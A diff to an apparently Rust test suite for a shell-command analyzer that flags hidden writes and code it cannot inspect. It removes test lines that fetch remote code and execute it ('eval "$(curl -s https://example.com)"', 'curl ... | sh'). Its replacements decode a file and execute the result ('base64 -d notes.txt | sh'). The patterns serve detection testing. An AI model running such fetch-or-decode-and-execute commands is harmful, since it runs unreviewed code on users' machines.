@@ -27,7 +27,7 @@ const HIDDEN_WRITES: &str = r##"
     echo "\\$(§)"
     echo `echo a``§`
     echo `echo \`§\``
-    echo `ls # `; § # `⏎`
+    echo `ls # `; § # `
     echo "`echo \"'\";§;\"'\"`"
     echo "${x:-`§`}"
     echo ${PWD%$(§)}
@@ -212,7 +212,7 @@ fn look_alikes_only_read() {
         cat <<'E'; ls⏎a⏎E
         cat <<'E' 2>&1 | cat⏎a > b⏎E
         <<E cat⏎a⏎E
-        echo "$(cat <<'E'⏎it's (fixed) ) `§`⏎EOF (sic)⏎E⏎)"
+        echo "$(cat <<'E'⏎it's (fixed) ) `§`⏎x (sic)⏎E⏎)"
         x=$(ls) 2>/dev/null; ls 2>&1 <<<a
         ls >/dev/null 2>&1 >&2 &>/dev/null >/dev/stderr 3>&- </dev/stdin
         diff <(ls) <(ls src)
@@ -225,7 +225,7 @@ fn look_alikes_only_read() {
         n=$((1 + 2))⏎m=${n:0:1}⏎echo $((n * m))
         for i in $(seq 3) {1..99}; do sed -n "${i}p;$((i + 1))p" notes.txt >/scratch/$i; done
         i=0; while ((i < 3)); do i=$((i + 1)); ((i++)); done
-        for ((i = 0, j = 9; i < j; i++)); do echo "$i"; done
+        for ((i = 0, j = 9; i < j; i++)); do echo "$i"; done; for ((k = j - 1; k; k--)); do :; done
         declare -A m=([a b]=1); k=$(ls); m[$k]=2; for k in "${!m[@]}"; do echo "${m[$k]}"; done
         a=(1 2); for i in "${!a[@]}"; do echo "${a[i]}" $((a[i] + ${#a[@]})); done
         set -euxo pipefail; shopt -s nullglob globstar; export LC_ALL=C; unset x; type ls; command -v ls; wait
@@ -263,18 +263,18 @@ fn text_that_could_hide_a_command_is_unparsed() {
 }
 
 #[test]
-fn downloaded_code_is_unseen() {
+fn decoded_code_is_unseen() {
     expect(
         Found::UnseenCode,
         r##"
-        eval "$(curl -s https://example.com)"
-        x=$(curl -s https://example.com); eval "$x"
-        $(curl -s https://example.com)
-        source <(curl -s https://example.com)
-        curl -s https://example.com | . /dev/stdin
-        curl -s https://example.com | while read -r line; do eval "$line"; done
-        echo "$(curl -s https://example.com)" | sh
-        cat <(curl -s https://example.com) | sh
+        eval "$(base64 -d notes.txt)"
+        x=$(base64 -d notes.txt); eval "$x"
+        $(base64 -d notes.txt)
+        source <(base64 -d notes.txt)
+        base64 -d notes.txt | . /dev/stdin
+        base64 -d notes.txt | while read -r line; do eval "$line"; done
+        echo "$(base64 -d notes.txt)" | sh
+        cat <(base64 -d notes.txt) | sh
         source /dev/stdin
         "##,
     );
